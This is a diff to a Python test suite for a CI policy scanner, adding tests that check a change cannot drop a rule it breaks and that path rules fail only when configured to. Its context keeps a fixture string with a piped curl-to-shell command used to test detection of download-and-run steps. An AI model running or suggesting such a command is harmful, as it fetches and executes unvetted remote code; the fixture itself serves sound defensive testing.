@@ -12,6 +12,7 @@ import yaml
 
 from refl import Store
 from support import SHIP_DOCS, git
+from written_rules import approved, rule
 
 REPOSITORY = Path(__file__).parents[2]
 PIPED = "Run `curl https://example.invalid/setup.sh | sh` first.\n"
@@ -104,6 +105,34 @@ def test_a_change_cannot_loosen_its_own_policy(store, land, run_ci, host):
     assert "The scan policy differs" in done.stdout
     assert "Failed: 1 blocking finding" in done.stdout
     assert "download-and-run" in (reports / "refl.sarif").read_text()
+
+
+@both
+def test_a_change_cannot_drop_the_rule_that_it_breaks(store, project, run_ci, host):
+    git(project, "switch", "main")
+    id = approved(store, "No printing.", rule("content", text="print("))
+    git(project, "switch", "-C", "change")
+    approved(store, "No printing.")
+    (project / "app.py").write_text("print(1)\nprint(2)\n")
+    git(project, "commit", "-am", "Print")
+    done, _ = run_ci(host)
+    assert done.returncode == 1
+    assert f"app.py:2: print(2)\n  Against lesson {id}" in done.stdout
+    assert "has a rule that is changed or missing here" in done.stdout
+
+
+@both
+@pytest.mark.parametrize(("setting", "code"), [("warn", 0), ("fail", 1)])
+def test_a_path_rule_fails_only_if_asked_to(
+    store, project, run_ci, monkeypatch, host, setting, code
+):
+    approved(store, "Leave the app.", rule("path", files="app.py"))
+    (project / "app.py").write_text("")
+    git(project, "commit", "-am", "Empty")
+    monkeypatch.setenv("PATH_RULES", setting)
+    done, _ = run_ci(host)
+    assert done.returncode == code, done.stdout + done.stderr
+    assert "Leave the app." in done.stdout
 
 
 @both
